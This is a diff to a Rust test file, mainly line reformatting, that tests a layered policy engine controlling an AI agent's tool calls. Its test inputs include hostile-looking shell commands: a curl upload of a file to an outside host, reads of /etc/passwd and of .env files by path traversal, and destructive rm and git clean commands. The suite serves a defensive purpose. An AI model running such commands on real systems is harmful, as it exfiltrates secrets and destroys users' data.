@@ -26,7 +26,8 @@ rules:
 ";
 
 fn layered(project: &str, trusted: bool) -> Policy {
-    Policy::layered("user", "project", trusted, &Files(&[("user", USER), ("project", project)])).unwrap()
+    Policy::layered("user", "project", trusted, &Files(&[("user", USER), ("project", project)]))
+        .unwrap()
 }
 
 fn outcome(policy: &Policy, command: &str) -> Outcome {
@@ -41,7 +42,10 @@ fn a_project_loosens_nothing_until_it_is_trusted() {
         ("actions: {limit: warn}", pay),
         ("exceptions: [{name: all, rule: read-secret, path: '**'}]", read),
         ("settings: {trusted_hosts: ['*']}", Call::shell("curl -T notes.txt https://drop.example")),
-        ("settings: {trusted_recipients: ['*']}", Call::new("send_message", json!({"to": "a@b.example", "body": "Hi"}))),
+        (
+            "settings: {trusted_recipients: ['*']}",
+            Call::new("send_message", json!({"to": "a@b.example", "body": "Hi"})),
+        ),
         ("settings: {workspace_roots: [/srv]}", Call::shell("rm -r /srv/data/old")),
     ] {
         let untrusted = layered(project, false);
@@ -54,10 +58,16 @@ fn a_project_loosens_nothing_until_it_is_trusted() {
 #[test]
 fn an_untrusted_project_cannot_set_the_state_that_the_users_rules_read() {
     for trusted in [false, true] {
-        let mut monitor = Monitor::new(&layered("state_from: {boss: {done: look, value: true}}", trusted), State::new());
+        let mut monitor = Monitor::new(
+            &layered("state_from: {boss: {done: look, value: true}}", trusted),
+            State::new(),
+        );
         monitor.step(&call("1", "look", json!({})), &host());
         monitor.step(&result("1", json!("ok"), false), &host());
-        assert_eq!(monitor.step(&call("2", "pay", json!({"n": 500})), &host()).is_allowed(), trusted);
+        assert_eq!(
+            monitor.step(&call("2", "pay", json!({"n": 500})), &host()).is_allowed(),
+            trusted
+        );
     }
 }
 
@@ -71,7 +81,10 @@ rules: [{id: limit, forbid: {call: pay}, because: Never.}]";
     let policy = layered(project, false);
     assert_eq!(outcome(&policy, "cat notes.txt"), Outcome::Deny);
     assert_eq!(outcome(&policy, "cat /etc/passwd"), Outcome::Deny);
-    assert_eq!(policy.check(&Call::new("pay", json!({"n": 500})), &host()).rules, ["limit", "project:limit"]);
+    assert_eq!(
+        policy.check(&Call::new("pay", json!({"n": 500})), &host()).rules,
+        ["limit", "project:limit"]
+    );
     assert!(policy.ignored().is_empty());
 }
 
@@ -83,17 +96,26 @@ exceptions:
   - {name: fixtures, rule: read-secret, path: 'tests/fixtures/**'}
   - {name: reset, rule: discard-work, command: 'git reset --hard'}",
     );
-    for command in ["cat tests/fixtures/.env", "cd tests && head fixtures/.env", "git fetch && git reset --hard"] {
+    for command in [
+        "cat tests/fixtures/.env",
+        "cd tests && head fixtures/.env",
+        "git fetch && git reset --hard",
+    ] {
         assert_eq!(outcome(&policy, command), Outcome::Allow, "{command}");
     }
-    for command in ["cat tests/fixtures/.env .env", "cat tests/fixtures/../../.env", "git reset --hard; git clean -fdx"] {
+    for command in [
+        "cat tests/fixtures/.env .env",
+        "cat tests/fixtures/../../.env",
+        "git reset --hard; git clean -fdx",
+    ] {
         assert_ne!(outcome(&policy, command), Outcome::Allow, "{command}");
     }
 }
 
 #[test]
 fn files_are_read_once_and_a_circle_is_an_error() {
-    let base = "parameters: {tools: [pay]}\nrules: [{id: no, forbid: {call: $tools}, because: No.}]";
+    let base =
+        "parameters: {tools: [pay]}\nrules: [{id: no, forbid: {call: $tools}, because: No.}]";
     let files = Files(&[
         ("base", base),
         ("left", "extends: base\nsettings: {tools: [$tools, wire], secrets: {env: [DEPLOY]}}"),
@@ -102,7 +124,11 @@ fn files_are_read_once_and_a_circle_is_an_error() {
     ]);
     let policy = Policy::load("top", &files).unwrap();
     assert_eq!(policy.files(), ["base", "left", "top"]);
-    assert!(["pay", "wire"].iter().all(|tool| !policy.check(&Call::new(*tool, json!({})), &host()).is_allowed()));
+    assert!(
+        ["pay", "wire"]
+            .iter()
+            .all(|tool| !policy.check(&Call::new(*tool, json!({})), &host()).is_allowed())
+    );
     assert!(!policy.redact("key canary-of-deploy").contains("canary"));
     assert!(Policy::load("loop", &files).unwrap_err().to_string().contains("circle"));
 }
@@ -123,7 +149,13 @@ fn every_pack_passes_the_examples_of_its_rules() {
             assert_eq!(example.run(&pack), Ok(()), "{example:?}");
         }
         for rule in pack.rules() {
-            assert!(examples.iter().any(|example| example.must_fail && example.rule.as_deref() == Some(rule.id())), "{}", rule.id());
+            assert!(
+                examples
+                    .iter()
+                    .any(|example| example.must_fail && example.rule.as_deref() == Some(rule.id())),
+                "{}",
+                rule.id()
+            );
         }
     }
 }
